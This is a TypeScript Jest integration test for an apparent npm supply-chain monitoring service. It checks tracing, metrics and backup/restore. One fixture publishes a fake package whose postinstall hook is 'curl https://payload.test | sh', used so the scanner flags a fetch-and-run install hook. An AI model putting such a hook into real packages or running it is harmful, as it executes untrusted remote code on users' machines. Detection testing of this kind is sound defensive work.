import { readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { json } from 'node:stream/consumers';
import { afterAll, beforeAll, expect, test } from '@jest/globals';
import {
  eventually,
  listen,
  newStore,
  onEitherBus,
  quickestBus,
  runCommand,
  scratch,
  Stillsafe,
} from './harness/index.js';
import { NpmRegistry } from '../services/cli/demo/loopback/npm-registry.js';
import { Receiver } from './loopback/receiver.js';

const hook = (script: string) => ({ scripts: { postinstall: script } });

onEitherBus('operating', (bus) => {
  const spans: { traceId: string; name: string }[] = [];
  const pushedMetrics = new Set<string>();
  let registry: NpmRegistry;
  let receiver: Receiver;
  let collector: Awaited<ReturnType<typeof listen>>;
  let stillsafe: Stillsafe;
  let sources: Record<string, string>;
  let prometheus: URL;
  let secret: string;

  beforeAll(async () => {
    [registry, receiver] = await Promise.all([NpmRegistry.start(), Receiver.start()]);
    collector = await listen((request, response) => {
      void json(request).then(
        ({ resourceSpans = [], resourceMetrics = [] }) => {
          for (const { scopeSpans } of resourceSpans) for (const scope of scopeSpans) spans.push(...scope.spans);
          for (const { scopeMetrics } of resourceMetrics) {
            for (const scope of scopeMetrics) for (const { name } of scope.metrics) pushedMetrics.add(name);
          }
          response.end('{}');
        },
        () => response.end(),
      );
    });
    const reserved = await listen(() => {});
    prometheus = new URL('/metrics', reserved.url);
    await reserved.close();
    sources = { STILLSAFE_SOURCES: 'npm', STILLSAFE_NPM_URL: registry.url };
    stillsafe = await Stillsafe.start(bus, {
      ...sources,
      OTEL_EXPORTER_OTLP_ENDPOINT: collector.url,
      OTEL_EXPORTER_OTLP_PROTOCOL: 'http/json',
      OTEL_BSP_SCHEDULE_DELAY: '200',
      OTEL_METRICS_EXPORTER: 'otlp,prometheus',
      OTEL_METRIC_EXPORT_INTERVAL: '1000',
      OTEL_EXPORTER_PROMETHEUS_HOST: '127.0.0.1',
      OTEL_EXPORTER_PROMETHEUS_PORT: prometheus.port,
    });
    registry.publish({ name: 'tool', version: '1.0.0' });
    const channels = [{ type: 'webhook', url: receiver.url() }];
    secret = (await stillsafe.api('POST', '/v1/watchlists', { name: 'w', targets: ['npm:tool'], channels })).body
      .channels[0].secret;
    await eventually(() => receiver.alerts('/', secret, 'watch.started').length > 0);
    receiver.script('/', { status: 500 });
    registry.publish({ name: 'tool', version: '1.1.0', manifest: hook('node index.js') });
    await eventually(() => receiver.alerts('/', secret, 'tool.drifted').length > 0);
  });
  afterAll(async () => {
    await stillsafe.stop();
    await Promise.all([registry.close(), receiver.stop(), collector.close()]);
  });

  test('one trace runs from the registry event to the delivered alert', async () => {
    await eventually(() => {
      const { traceId } = spans.findLast(({ name }) => name === 'ingest check.requested')!;
      const names = spans.filter((span) => span.traceId === traceId).map(({ name }) => name);
      for (const step of [
        /^registry-watcher/,
        /^static-scanner /,
        /^scoring /,
        /^certification /,
        /^notifier deliver/,
      ]) {
        expect(names).toContainEqual(expect.stringMatching(step));
      }
    });
  });

  test('metrics go out by OTLP and for Prometheus', async () => {
    const names = [
      'consumer_lag',
      'source_age_seconds',
      'time_to_verdict_seconds',
      'time_to_alert_seconds',
      'sandbox_outcomes',
      'failed_deliveries',
    ].map((name) => `stillsafe_${name}`);
    await eventually(() => expect([...pushedMetrics]).toEqual(expect.arrayContaining(names)));
    await eventually(async () => {
      const page = await (await fetch(prometheus)).text();
      expect(page).toMatch(/^stillsafe_failed_deliveries_total\{.*\} 1$/m);
      expect(page).toMatch(/^stillsafe_consumer_lag\{service="scoring".*\} 0$/m);
    });
  });

  test('a backup restores into Postgres or a new folder with its history, log, keys and channels', async () => {
    const file = join(scratch(), 'backup.gz');
    await eventually(async () => (await stillsafe.tool('npm:tool')).decision_final);
    await eventually(async () => !JSON.stringify(await stillsafe.get('/v1/alerts')).match(/"(pending|retrying)"/));
    const history = await stillsafe.tool('npm:tool', '/history');
    expect((await stillsafe.run(['backup', file])).status).toBe(0);
    await stillsafe.kill();

    // Each store's backup goes into the other, where there is a Postgres to be had.
    const other = bus === 'embedded' ? quickestBus() : 'embedded';
    const store = await newStore(other);
    const cut = `${file}.cut`;
    writeFileSync(cut, readFileSync(file).subarray(0, -2000));
    expect(await runCommand(['restore', cut], store)).toMatchObject({
      status: 3,
      stderr: expect.stringMatching(/not a whole/),
    });
    expect(await runCommand(['restore', file], store)).toMatchObject({ status: 0 });
    expect((await runCommand(['restore', file], store)).stderr).toMatch(/already holds events/);

    await stillsafe.stop();
    stillsafe = await Stillsafe.start(other, { ...sources, ...store });
    expect(await stillsafe.tool('npm:tool', '/history')).toEqual(history);
    registry.publish({ name: 'tool', version: '1.2.0', manifest: hook('curl https://payload.test | sh') });
    await eventually(() =>
      receiver.alerts('/', secret).some((alert) => JSON.stringify(alert).includes('do_not_connect')),
    );
    expect(receiver.alerts('/', secret, 'watch.started')).toHaveLength(1);
    expect((await stillsafe.get('/.well-known/jwks.json')).keys).toHaveLength(1);
    expect(await stillsafe.run(['audit'])).toMatchObject({ status: 0 });
  });
});
